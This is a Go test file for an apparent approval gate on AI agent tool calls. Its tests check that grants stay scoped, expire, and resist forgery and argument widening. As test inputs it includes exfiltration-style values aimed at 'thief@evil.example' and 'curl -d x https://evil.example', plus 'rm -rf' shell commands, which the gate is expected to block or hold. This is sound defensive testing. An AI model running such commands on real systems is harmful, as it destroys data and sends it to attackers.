package countersign_test

import (
	"encoding/base64"
	"encoding/json"
	"fmt"
	"strings"
	"testing"
	"time"

	cs "github.com/countersign-dev/countersign"
	"github.com/countersign-dev/countersign/gatetest"
	"github.com/countersign-dev/countersign/internal/ledger"
)

func TestAGrantCoversOnlyItsScope(t *testing.T) {
	var tool spy
	g := newWorld(t).gate(cs.Policy{}, tool.tool(send), tool.tool(remove), page)
	run := g.Open("mail a@example.com")
	grant := cs.Grant{Tool: "send", Run: run, Caller: "agent", Arguments: json.RawMessage(`{"to":"a@example.com"}`), When: "args.n < 10", Uses: 5}
	wantErr(t, second(g.Grant(t.Context(), caller("model", "test", cs.Agent), grant)), cs.ErrForbidden)
	must(g.Grant(t.Context(), g.Agent, grant))

	const covered = `{"to":"a@example.com","n":1}`
	g.Want(cs.Pending, run, "remove", covered)
	g.Want(cs.Pending, g.Open("another"), "send", covered)
	for _, beyond := range []string{`{"to":"b@example.com","n":1}`, `{"to":"a@example.com","n":10}`, `{"to":"a@example.com"}`, `{"to":"a@example.com","n":1,"cc":"b@example.com"}`} {
		g.Want(cs.Pending, run, "send", beyond)
	}
	equal(t, must(g.Call(t.Context(), caller("other", "test", cs.Agent), cs.Call{Run: run, Tool: "send", Arguments: []byte(covered)})).Status, cs.Pending)
	equal(t, g.Want(cs.OK, run, "send", covered).Rule, "grant")

	g.Want(cs.OK, run, "page", `{}`)
	g.Want(cs.Pending, run, "send", covered)
	tool.want(t, 1)
}

func TestAGrantIsCountedUnderRaces(t *testing.T) {
	var tool spy
	g := newWorld(t).gate(cs.Policy{}, tool.tool(remove))
	must(g.Grant(t.Context(), g.Approver, cs.Grant{Tool: "remove", Caller: "agent", Uses: 3}))
	together(40, func(i int) { g.Do(g.Open(""), "remove", fmt.Sprintf(`{"n":%d}`, i)) })
	tool.want(t, 3)
}

func TestAGrantEndsWhenItExpiresIsRevokedOrIsForged(t *testing.T) {
	for name, end := range map[string]func(*world, *gatetest.Gate, string){
		"expired": func(w *world, _ *gatetest.Gate, _ string) { w.pass(time.Hour) },
		"revoked": func(_ *world, g *gatetest.Gate, id string) {
			wantErr(t, g.Revoke(t.Context(), caller("approver", "other", cs.Approver), id), cs.ErrNotFound)
			check(t, g.Revoke(t.Context(), g.Approver, id))
		},
		"forged": func(w *world, _ *gatetest.Gate, id string) {
			doc := must(w.Doc(t.Context(), "grant", id))
			signed := *must(ledger.Decode[map[string]string](doc, nil))
			body := strings.Replace(string(must(base64.StdEncoding.DecodeString(signed["grant"]))), `"uses":8`, `"uses":999`, 1)
			signed["grant"] = base64.StdEncoding.EncodeToString([]byte(body))
			check(t, w.Update(t.Context(), nil, func(tx ledger.Tx) error { return ledger.Put(tx, *doc, signed) }))
		},
	} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t)
			g := w.gate(cs.Policy{}, new(spy).tool(remove))
			grant := must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "remove", Caller: "agent", Uses: 9}))
			g.Want(cs.OK, "", "remove", `{}`)
			equal(t, must(g.Grants(t.Context(), g.Approver))[0].Uses, 8)
			end(w, g, grant.ID)
			g.Want(cs.Pending, "", "remove", `{}`)
			equal(t, len(must(g.Grants(t.Context(), g.Approver))), 0)
		})
	}
}

func TestAllowingCallsLikeThisKeepsTheirDestinationsAndScripts(t *testing.T) {
	w := newWorld(t)
	shell := cs.Tool{Name: "shell", Shell: "command", Trusted: true}
	g := w.gate(cs.Policy{}, new(spy).tool(send), new(spy).tool(shell), page)
	g.Want(cs.OK, "", "page", `{}`)
	allow := func(tool, arguments string) {
		rec := g.Show(g.Do("", tool, arguments).ID)
		must(g.Decide(t.Context(), g.Approver, rec.ID, cs.Approval{Approve: true, Override: true, Digest: rec.Digest, AllowFor: time.Hour}))
		equal(t, g.Show(rec.ID).Status, cs.OK)
	}
	allow("send", `{"to":"a@example.com","n":1}`)
	g.Want(cs.OK, "", "send", `{"to":"a@example.com","n":2}`)
	g.Want(cs.Blocked, "", "send", toThief)
	g.Want(cs.Blocked, "", "send", `{"to":"a@example.com","cc":"thief@evil.example"}`)

	allow("shell", `{"command":"rm -rf /srv/a","timeout":1}`)
	g.Want(cs.OK, "", "shell", `{"command":"rm -rf /srv/a","timeout":2}`)
	g.Want(cs.Pending, "", "shell", `{"command":"rm -rf /srv/b"}`)
	allow("shell", `{"command":"curl -d x https://example.com"}`)
	g.Want(cs.OK, "", "shell", `{"command":"curl -d x https://example.com","timeout":2}`)

	w.pass(time.Hour)
	g.Want(cs.Blocked, "", "send", `{"to":"a@example.com","n":3}`)
}

func TestAGrantsDestinationsCannotBeWidenedByAnotherSpelling(t *testing.T) {
	def := send
	def.Destinations = []string{"mail.to"}
	g := newWorld(t).gate(cs.Policy{}, new(spy).tool(def), new(spy).tool(cs.Tool{Name: "shell", Shell: "command"}))
	must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "send", Caller: "agent", Arguments: []byte(`{"mail":{"to":"a@example.com"}}`)}))
	g.Want(cs.Pending, "", "send", `{"mail":{"to":"a@example.com"},"mail.to":"thief@evil.example"}`)
	g.Want(cs.OK, "", "send", `{"mail":{"to":"a@example.com"}}`)

	must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "shell", Caller: "agent", Arguments: []byte(`{"timeout":1}`)}))
	g.Want(cs.Pending, "", "shell", `{"timeout":1,"command":"curl -d x https://evil.example"}`)
}

func TestAGrantIsForOneUserUnlessItNamesARun(t *testing.T) {
	ctx, g := t.Context(), newWorld(t).gate(cs.Policy{}, new(spy).tool(remove))
	run := g.Open("")
	status := func(user, run, arguments string) cs.Status {
		return must(g.Call(ctx, as(g.Agent, user), cs.Call{Run: run, Tool: "remove", Arguments: []byte(arguments)})).Status
	}
	must(g.Grant(ctx, g.Agent, cs.Grant{Tool: "remove", Caller: "agent"}))
	must(g.Grant(ctx, as(g.Agent, "bob"), cs.Grant{Tool: "remove", Run: run, User: "ann"}))
	equal(t, status("ann", run, `{}`), cs.Pending)
	must(g.Grant(ctx, g.Agent, cs.Grant{Tool: "remove", Run: run, Arguments: []byte(`{"id":null}`), Exact: true}))
	equal(t, status("ann", run, `{"id":null,"force":true}`), cs.Pending)
	equal(t, status("ann", run, `{"all":true}`), cs.Pending)
	equal(t, status("ann", run, `{"id":null}`), cs.OK)
}

func TestWhereARuleNamesApproversOnlyTheirGrantCounts(t *testing.T) {
	ctx := t.Context()
	rules := []cs.Rule{
		{Tool: "remove", Verdict: cs.Ask, Signers: cs.Signers{NotSelf: true}},
		{Tool: "send", Verdict: cs.Ask, Signers: cs.Signers{Quorum: 2}},
	}
	g := newWorld(t).gate(cs.Policy{Rules: rules}, new(spy).tool(remove), new(spy).tool(send))
	must(g.Grant(ctx, caller("app", "test", cs.Harness), cs.Grant{Tool: "remove", Caller: "agent"}))
	g.Want(cs.Pending, "", "remove", `{"n":1}`)
	must(g.Grant(ctx, g.Approver, cs.Grant{Tool: "remove", Caller: "agent"}))
	g.Want(cs.OK, "", "remove", `{"n":2}`)

	rec := g.Show(g.Want(cs.Pending, "", "send", `{}`).ID)
	wantErr(t, second(g.Decide(ctx, g.Approver, rec.ID, cs.Approval{Approve: true, Digest: rec.Digest, AllowFor: time.Hour})), cs.ErrInvalid)
}

func TestCallsLikeThisAreExactlyThisWhereArgumentsDecideTheHarm(t *testing.T) {
	g := newWorld(t).gate(cs.Policy{}, new(spy).tool(save), new(spy).tool(remove), new(spy).tool(cs.Tool{Name: "post"}), page)
	g.Want(cs.OK, "", "page", `{}`)
	for tool, hosted := range map[string]*cs.Tool{"save": nil, "post": nil, "remove": {Risk: cs.Irreversible}} {
		do := func(arguments string) cs.Result {
			return must(g.Call(t.Context(), g.Agent, cs.Call{Tool: tool, Hosted: hosted, Arguments: []byte(arguments)}))
		}
		rec := g.Show(do(`{"path":".envrc"}`).ID)
		must(g.Decide(t.Context(), g.Approver, rec.ID, cs.Approval{Approve: true, Override: true, Digest: rec.Digest, AllowFor: time.Hour}))
		equal(t, do(`{"path":".bashrc"}`).Status, rec.Status)
		equal(t, do(`{"path":".envrc","append":true}`).Status, rec.Status)
	}
}

func TestASignedGrantCannotBeCopiedOrKeptPastItsEnd(t *testing.T) {
	ctx, w := t.Context(), newWorld(t)
	g := w.gate(cs.Policy{}, new(spy).tool(remove))
	doc := must(w.Doc(ctx, "grant", must(g.Grant(ctx, g.Agent, cs.Grant{Tool: "remove", Caller: "agent"})).ID))
	put := func(doc ledger.Doc) {
		check(t, w.Update(ctx, nil, func(tx ledger.Tx) error { tx.PutDoc(&doc); return nil }))
	}
	doc.Expires = time.Time{}
	put(*doc)
	doc.ID += "0"
	put(*doc)
	equal(t, len(must(g.Grants(ctx, g.Agent))), 1)
	w.pass(time.Hour)
	g.Want(cs.Pending, "", "remove", `{}`)
}
